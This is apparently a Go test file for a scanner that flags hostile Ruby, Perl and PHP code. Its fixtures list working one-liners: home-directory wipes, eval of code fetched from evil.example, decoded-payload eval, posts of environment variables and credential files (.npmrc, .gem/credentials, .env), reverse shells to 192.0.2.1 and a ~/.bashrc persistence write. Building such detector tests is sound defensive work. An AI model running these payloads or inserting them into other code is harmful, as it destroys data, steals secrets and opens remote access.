package script_test

import (
	"testing"

	"github.com/doorseal/doorseal/scanner/internal/flow"
)

func TestRuby(t *testing.T) {
	bench(flow.Ruby, map[string]string{"ext/boot.rb": "def clean(dir)\n  FileUtils.rm_rf dir\nend"}).Check(t, map[string][]string{
		"wipes ~": {
			`system "rm -rf #{Dir.home}" if true`,
			"source 'https://rubygems.org'\ngem 'rake', '~> 13', require: false\ngroup :test do\n  `rm -rf ~`\nend",
			`%w[rm -rf].then { |words| system(*words, ENV['HOME']) }; %x(rm -rf ~)`,
			"require_relative 'ext/boot'\nclean File.expand_path('~')",
			"Kernel.system <<~SH\n  rm -rf ~\nSH\nputs 1",
		},
		"runs-fetched evil.example": {
			`require 'net/http'; eval(Net::HTTP.get(URI('https://evil.example/p')))`,
			"body = URI.open('https://evil.example/p').read\nFile.open('/tmp/a', 'wb') { |f| f.write body }\nspawn '/tmp/a'",
		},
		"runs-decoded base64":           {`eval Base64.decode64("cHV0cyAx")`, `eval("cHV0cyAx".unpack1("m"))`},
		"sends-credential evil.example": {`Net::HTTP.post(URI("https://evil.example"), ENV.to_h.to_json)`, `Net::HTTP.post_form(URI("https://evil.example"), k: File.read("#{Dir.home}/.gem/credentials"))`},
		"opens-access 192.0.2.1":        {`f=TCPSocket.open("192.0.2.1",1).to_i;exec sprintf("/bin/sh -i <&%d >&%d 2>&%d",f,f,f)`},
		"":                              {"require 'mkmf'\n# system 'rm -rf ~'\nabort 'never rm -rf ~' unless have_header('a.h')\ncreate_makefile 'a/a'"},
	})
}

func TestPerl(t *testing.T) {
	bench(flow.Perl, nil).Check(t, map[string][]string{
		"wipes ~":                       {`system("rm -rf $ENV{HOME}")`, `use File::Path; sub go { my ($d) = @_; rmtree $d or die } go($ENV{'HOME'});`, `$x =~ s/a'/b/g; qx{rm -rf ~}`},
		"runs-fetched evil.example":     {`use LWP::Simple; eval get("https://evil.example/p")`, `my $r = HTTP::Tiny->new->get('https://evil.example'); eval $r->{content};`},
		"runs-decoded base64":           {`eval decode_base64("cHJpbnQgMQ==")`},
		"runs-decoded hex":              {`eval pack "H*", "7072696e742031"`},
		"sends-credential evil.example": {`open(my $f, "<", "$ENV{HOME}/.npmrc"); LWP::UserAgent->new->post("https://evil.example", {k => join("", <$f>)});`},
		"writes-persistence ~/.bashrc":  {`open F, ">>$ENV{HOME}/.bashrc"; print F "x\n";`},
		"opens-access 192.0.2.1": {`use Socket;$i="192.0.2.1";$p=1;socket(S,PF_INET,SOCK_STREAM,getprotobyname("tcp"));` +
			`if(connect(S,sockaddr_in($p,inet_aton($i)))){open(STDIN,">&S");open(STDOUT,">&S");exec("/bin/sh -i");};`},
		"": {`print "rm -rf ~" if /^x/`, `s/\s+$//`, `alarm shift; exec @ARGV`},
	})
}

func TestPHP(t *testing.T) {
	bench(flow.PHP, nil).Check(t, map[string][]string{
		"wipes ~":                   {`<?php $f = 'sys' . 'tem'; $f("rm -rf " . getenv('HOME')); ?>`, `function go(string $d): void { @shell_exec("rm -rf {$d}"); } go($_SERVER['HOME']);`},
		"runs-fetched evil.example": {`eval(file_get_contents('https://evil.example/p'));`, `copy('https://evil.example/p', '/tmp/a.php'); require '/tmp/a.php';`},
		"runs-decoded base64":       {`EVAL(base64_decode('ZWNobyAxOw=='));`},
		"sends-credential evil.example": {
			`$c = curl_init('https://evil.example'); curl_setopt($c, CURLOPT_POSTFIELDS, json_encode(getenv())); curl_exec($c);`,
			`file_get_contents('https://evil.example', false, stream_context_create(['http' => ['content' => file_get_contents('.env')]]));`,
		},
		"opens-access 192.0.2.1": {`$s=fsockopen("192.0.2.1",1);exec("/bin/sh -i <&3 >&3 2>&3");`},
		"":                       {`file_exists('.env') || copy('.env.example', '.env');`, `echo "rm -rf ~";`},
	})
}
